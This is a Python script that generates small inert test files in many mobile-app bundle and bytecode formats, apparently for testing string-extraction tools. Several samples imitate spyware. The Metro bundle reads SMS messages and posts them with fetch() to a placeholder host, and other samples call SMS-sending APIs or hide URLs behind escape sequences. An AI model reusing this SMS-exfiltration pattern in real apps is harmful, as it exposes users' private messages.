#!/usr/bin/env python3
"""formats.py OUTPUT: writes a small, inert file of each script format, for tests and as seeds.

Each holds URL, and most hold WIDE. tests/oracles/scripts.py checks the readers on real files.
"""

import sys
from collections.abc import Sequence
from pathlib import Path
from struct import pack

URL = "https://api.script.invalid/v1/sync"
WIDE = "Привет, мир"
OPCODES = Path(__file__).resolve().parents[2] / "configs" / "frameworks" / "hermes.tsv"


def padded(data: bytes, width: int = 4) -> bytes:
    return data + bytes(-len(data) % width)


def hermes(version: int, more: Sequence[str] = ()) -> bytes:
    """One function, `upload`, with a header in the long form. It also makes {url: URL}."""
    texts = ["upload", "SmsBox", "url", URL, WIDE, "x" * 300, *more]
    rows = [line.split("\t") for line in OPCODES.read_text().splitlines() if line[0] != "#"]
    known = min(version, max(int(row[3]) for row in rows))
    names = [row[0] for row in rows if int(row[2]) <= known <= int(row[3])]
    has_shapes = version >= 97
    code = pack("<BBBBH", names.index("GetById"), 0, 1, 0, 1)
    code += pack("<BB", names.index("NewObjectWithBuffer"), 0)
    code += pack("<HH", 0, 0) if has_shapes else pack("<HHHH", 1, 1, 0, 0)
    code += pack("<BBHBB", names.index("LoadConstString"), 1, 4, names.index("Ret"), 0)

    table, long_table, storage = bytearray(), bytearray(), bytearray()
    for text in texts:
        is_wide = not text.isascii()
        if len(text) < 255:
            table += pack("<I", is_wide | len(storage) << 1 | len(text) << 24)
        else:
            table += pack("<I", len(long_table) // 8 << 1 | 255 << 24)
            long_table += pack("<II", len(storage), len(text))
        storage += text.encode("utf-16-le" if is_wide else "ascii")
    keys, values = pack("<BH", 0x51, 2), pack("<BH", 0x51, 3)
    buffers = [values, keys, pack("<II", 0, 1)] if has_shapes else [b"", keys, values]
    sizes = [3, 3, 1] if has_shapes else [0, 3, 3]
    tables = b"".join(map(padded, [bytes(table), bytes(long_table), bytes(storage), *buffers]))

    width = 12 if has_shapes else 16
    start = 128 + width + len(tables)
    small = pack("<I", start + len(padded(code))).ljust(width - 1, b"\0") + b"\x20"
    large = pack("<II", start, 1) + bytes(4 if version >= 98 else 0) + pack("<II", len(code), 0)
    header = bytes.fromhex("c61fbc03c103191f") + pack("<I", version) + bytes(28)
    header += pack("<6I", 1, 0, 0, len(texts), 1, len(storage))
    header += bytes(16 if version >= 87 else 8) + pack("<3I", *sizes)
    return header.ljust(128, b"\0") + small + tables + padded(code) + large + bytes(24)


def metro() -> bytes:
    return f"""var __BUNDLE_START_TIME__=Date.now(); // https://comment.invalid/
__d(function(g,r){{warn("https://reactnative.dev/docs/view"),/["']/.test(g)}},0);
__d(function(g,r){{r(0).NativeModules.SmsBox.list(t=>fetch('{URL}',{{body:`{WIDE}${{t}}`}}))}},1);
""".encode()


def ram_bundle() -> bytes:
    startup, module = b"require(1);\0", f'send("{URL}", "{WIDE}");\0'.encode()
    table = pack("<4I", 0, 0, len(startup), len(module))
    return pack("<3I", 0xFB0BD1E5, 2, len(startup)) + table + startup + module


def dart_snapshot(compressed: bool, more: Sequence[str] = ()) -> bytes:
    texts = ["dart:core", "package:notes/main.dart", "plugins.invalid/sms", "app.invalid/shell"]
    texts += [*(f"name{i}" for i in range(8)), WIDE, URL, "y" * 100, *more, "last"]
    body = bytearray()
    for text in texts:
        is_wide = not text.isascii()
        units = text.encode("utf-16-le" if is_wide else "ascii")
        length = len(text) * 2 + is_wide
        if not compressed:
            body += padded(pack("<3I", 0x5E732 + (is_wide << 12), 7, 2 * len(text)) + units, 8)
        elif length < 128:
            body += bytes([0x80 | length]) + units
        else:
            body += bytes([length & 0x7F, 0x80 | length >> 7]) + units
    features = b"product arm64 " + (b"" if compressed else b"no-") + b"compressed-pointers\0"
    rest = padded(b"0123456789abcdef" * 2 + features + bytes(4), 8) + bytes(4) + body + bytes(16)
    header = b"\xf5\xf5\xdc\xdc" + pack("<QQ", 16 + len(rest), 3)
    return b"\x7fELF\2\1\1".ljust(64, b"\0") + header + rest


def packed_number(number: int) -> bytes:
    return pack(">H", 0x8000 | number) if number >= 128 else bytes([number])


def dart_kernel() -> bytes:
    sources = {
        "file:///notes/lib/main.dart": f"void main() => post('''{WIDE}''', r'{URL}'); // 'no'",
        "org-dartlang-sdk:///sdk/lib/io/io.dart": "const home = 'https://sdk.invalid/';",
    }
    file = pack(">II", 0x90ABCDEF, 130) + bytes(12)
    start, index = len(file), b""
    file += pack(">I", len(sources))
    for source in sources.items():
        index += pack(">I", len(file))
        file += b"".join(packed_number(len(part.encode())) + part.encode() for part in source)
    file += index
    strings = len(file)
    name = b"package:notes/main.dart"
    file = padded(file + bytes([1, len(name)]) + name, 8)
    file += pack(">9I", start, *[strings] * 6, len(file), 0) + pack(">II", start, 0)
    return file + pack(">I", len(file) + 4)


def il2cpp(version: int, more: Sequence[str] = ()) -> bytes:
    texts = [URL, WIDE, "android.telephony.SmsManager", "sendTextMessage", "game.Helper", "locate"]
    table, data = bytearray(), bytearray()
    for text in map(str.encode, [*texts, *more]):
        table += pack("<I", len(data)) if version >= 35 else pack("<II", len(text), len(data))
        data += text
    table += pack("<I", len(data)) if version >= 35 else b""
    header, body = pack("<II", 0xFAB11BAF, version), b""
    for part in table, data, b"mscorlib.dll\0Assembly-CSharp.dll\0Player\0":
        header += pack("<II", 64 + len(body), len(part)) + bytes(4 if version >= 38 else 0)
        body += part
    return header.ljust(64, b"\0") + body


def assembly(module: str = "Notes.dll") -> bytes:
    """Notes.Sync::Upload loads both strings and calls SmsManager::SendTextMessage."""
    names = ["", module, "Sync", "Notes", "Upload", "SmsManager", "Android.Telephony"]
    names += ["SendTextMessage"]
    at = [sum(len(name) + 1 for name in names[:i]) for i in range(len(names))]
    literals, code = b"\0", b""
    for text in URL, WIDE:
        code += pack("<BI", 0x72, 0x70000000 | len(literals))
        literals += packed_number(2 * len(text) + 1) + text.encode("utf-16-le") + b"\0"
    code += pack("<BIB", 0x28, 0x0A000001, 0x2A)
    tables = bytes(8) + pack("<QQ5I", 0b10001000111, 0, 1, 1, 1, 1, 1)
    tables += pack("<5H", 0, at[1], 0, 0, 0) + pack("<3H", 0, at[5], at[6])
    tables += pack("<I5H", 0, at[2], at[3], 0, 1, 1) + pack("<I5H", 0x2010, 0, 0, at[4], 0, 1)
    tables += pack("<3H", 1 << 3 | 1, at[7], 0)
    root, body = b"BSJB" + bytes(8) + pack("<I4sHH", 4, b"v4", 0, 3), b""
    for name, stream in ("#~", tables), ("#Strings", "\0".join(names).encode()), ("#US", literals):
        root += pack("<II", 128 + len(body), len(stream)) + padded(name.encode() + b"\0")
        body += padded(stream)
    section = bytes(8) + pack("<II", 0x2040, 0) + bytes([len(code) << 2 | 2]) + code
    section = section.ljust(64, b"\0") + root.ljust(128, b"\0") + body
    optional = (pack("<H", 0x10B).ljust(208, b"\0") + pack("<II", 0x2000, 72)).ljust(224, b"\0")
    header = b"MZ\x90".ljust(60, b"\0") + pack("<I4sHH12xHH", 64, b"PE", 0x14C, 1, 224, 0)
    header += optional + pack("<8s4I", b".text", len(section), 0x2000, len(section), 512)
    return header.ljust(512, b"\0") + section


def assembly_store() -> bytes:
    """One plain assembly, and one in an LZ4 block that is a single run of literals."""
    image = assembly()
    more, rest = divmod(len(image) - 15, 255)
    block = b"\xf0" + b"\xff" * more + bytes([rest]) + image
    packed = b"XALZ" + pack("<II", 0, len(image)) + block
    return b"XABA" + bytes(16) + packed + assembly("System.Net.dll")


def lua() -> bytes:
    escaped = "\\104" + URL[1:]
    return f"-- it's a comment\nlocal a, b = '{escaped}', [=[{WIDE}]=]\n".encode()


def lua_bytecode(version: int) -> bytes:
    """Only its constants. Version 0 stands for LuaJIT."""
    file = b"\x1bLua" + bytes([version, 0]) if version else b"\x1bLJ\2\2\0\0"
    for text in URL.encode(), WIDE.encode(), b"y" * 40:
        size = len(text) + 1
        file += {
            0: bytes([4 + size]) + text,
            0x51: pack("<BQ", 4, size) + text + b"\0",
            0x53: bytes([4, size]) + text,
            0x54: bytes([4, 0x80 | size]) + text,
        }[version]
    return file


def page() -> bytes:
    return f"""<html><!-- "https://comment.invalid/" --><p>It's here</p><a title="{WIDE}">
<script>cordova.exec(ok, null, "Texts", "send", ["\\x68{URL[1:]}"])</script>""".encode()


def all_formats() -> dict[str, bytes]:
    return {
        **{f"{version}.hbc": hermes(version) for version in (59, 84, 96, 98, 99)},
        **{f"{version}.dat": il2cpp(version) for version in (24, 35, 39)},
        "plain.bundle": metro(),
        "ram.bundle": ram_bundle(),
        "stream.so": dart_snapshot(compressed=True),
        "objects.so": dart_snapshot(compressed=False),
        "kernel.bin": dart_kernel(),
        "notes.dll": assembly(),
        "store.blob": assembly_store(),
        "main.lua": lua(),
        **{f"{version:x}.luac": lua_bytecode(version) for version in (0, 0x51, 0x53, 0x54)},
        "index.html": page(),
    }


if __name__ == "__main__":
    output = Path(sys.argv[1])
    output.mkdir(parents=True, exist_ok=True)
    for file_name, content in all_formats().items():
        (output / file_name).write_bytes(content)
